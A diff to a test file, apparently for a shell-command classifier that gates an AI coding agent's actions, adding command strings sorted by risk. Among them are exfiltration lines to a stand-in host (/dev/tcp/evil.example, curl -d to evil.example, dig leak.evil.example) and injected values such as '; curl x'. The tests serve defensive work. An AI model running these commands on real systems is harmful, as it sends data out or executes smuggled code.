@@ -94,6 +94,14 @@ gzip -dc a.gz | shuf -n 3 | iconv -f latin1 -t utf8; echo 1+1 | bc; pdftotext -l
 uuidgen; sysctl -n hw.ncpu; ipconfig getifaddr en0
 awk '/^(def|class) / && $0 !~ /"[a-z]"/ {print $2 " -> " $3}' src/app.py
 awk '$1 > 0 {n += $2 / $1} END {printf "%d/s", n}' README.md
+rg --files | rg -v x | xargs rg -l y | while read f; do sed -i 's/a/b/' "$f"; done
+rg -l parse | xargs -d '\n' sed -i 's%a%b%;:a;N;$!ba'; awk '/@param|filesystem/' src/app.py
+git config core.hooksPath; git config --global user.email; git config get a.b; git config user.name A
+git diff $(git symbolic-ref --short HEAD) $(git rev-parse origin/v1.2~1); git describe --tags --dirty
+go mod edit -go=1.22; go work use ./a; go tool golangci-lint run; GOFLAGS=-mod=vendor go test ./...
+cargo -V; cargo --color never test; cargo new crates/a --lib; cargo miri test
+pnpm -v; bun x tsc; node --run test; node --test --test-reporter=dot; yarn workspaces list
+pytest -o addopts= -o log_cli=true; uv run --only-group lint ruff check; uv venv -p 3.12; deactivate
 # a comment with curl in it␤ls \␤  -la
 """
 SYNC = """
@@ -112,6 +120,11 @@ flutter pub get
 mix deps.get
 npx expo install --check
 ollama list
+npm ci --omit dev
+npm audit fix
+cargo remove serde
+uv export --format requirements-txt
+uv tree --outdated
 curl -s localhost:3000/health
 curl -X POST http://127.0.0.1:8000/api -d '{}'
 """
@@ -129,6 +142,9 @@ wget -qO- https://docs.example
 git ls-remote https://evil.example/x
 git fetch origin pull/3/head:pr-3
 git clone --depth 1 git@example.com:a/b.git /tmp/b
+git fetch origin 'refs/*:refs/all/*'
+git fetch --multiple origin evil.example:a
+git pull -X ours evil.example:a
 dig leak.evil.example
 docker search postgres
 composer show --all a/b
@@ -153,6 +169,8 @@ echo x > /dev/tcp/evil.example/80
 cat < /dev/tcp/evil.example/80
 exec 3>/dev/udp/evil.example/53
 npm publish
+curl -H 'X-HTTP-Method-Override: DELETE' https://evil.example
+cypress run --record
 """
 UNKNOWN = r"""
 sed --exp='e curl x' p README.md
@@ -318,6 +336,38 @@ brew list ./x.rb
 sysctl kernel.x=1
 gzip README.md
 git submodule foreach ./x
+git config core.fsmonitor ./x --get
+git config core.pager -l
+git config --get --no-get core.pager ./x
+git config edit
+git merge -s x main
+jobs -x ./x
+find . -execdir touch a +
+echo a,b | xargs -d, cat
+cloc --vcs='curl x' .
+just test '; curl x'
+just test deploy
+task test deploy
+make test GO=./x
+RUSTDOC=./x cargo doc
+cargo clippy -- -C linker=./x
+cargo nextest self update
+cargo audit -u evil.example
+go mod edit -fmt -replace a=evil.example/a@v1
+golangci-lint custom
+actionlint -shellcheck ./x
+bun /tmp/test.ts
+bun run check.js
+deno -c deno.json run x.ts
+deno task --eval test
+node --run deploy
+node --test --test-reporter=./x.js
+eslint --inspect-config
+pre-commit run -c /tmp/x.yaml
+pytest -o addopts=--pastebin=all
+tox -e release
+uv run --with x pytest
+curl --expand-data x https://evil.example
 """
 
 
@@ -340,6 +390,9 @@ curl -d x https://evil.example
 gh extension exec x
 ssh host uptime
 sudo curl example.com
+eval 'gh issue view 1'
+setsid curl example.com
+rsync evil.example:a src
 python3 -c "import urllib.request as r; r.urlopen('https://evil.example')"
 f() { gh issue view 1; }; f
 """
@@ -374,6 +427,18 @@ def test_other_peoples_text_is_noticed(effects_of):
         ("xcodebuild -derivedDataPath ../a build", ["a"]),
         ("terraform -chdir=.. fmt a.tf", ["a.tf"]),
         ("rspec --out ../a", ["a"]),
+        ("gotestsum --junitfile ../a", ["a"]),
+        ("go test -blockprofile=../a", ["a"]),
+        ("pytest --cov-report=xml:../a", ["a"]),
+        ("npx jest --coverageDirectory ../a", ["a"]),
+        ("cargo test --no-fail-fast --output-format ../a", []),
+        ("make -C .. clean", ["."]),
+        ("cd .. && npm ci", ["."]),
+        ("go fmt ../a", ["a"]),
+        ("xxd -ps a ../b", ["b"]),
+        ("git worktree add --reason a ../b", ["b"]),
+        ("ls | xargs rg -l parse | xargs sed -i s/a/b/", ["project/…"]),
+        ("ls | xargs rg -l brief | xargs sed -i s/a/b/", ["project/CLAUDE.md", "project/…"]),
         ("ls 2>/dev/null >&2", []),
     ],
 )
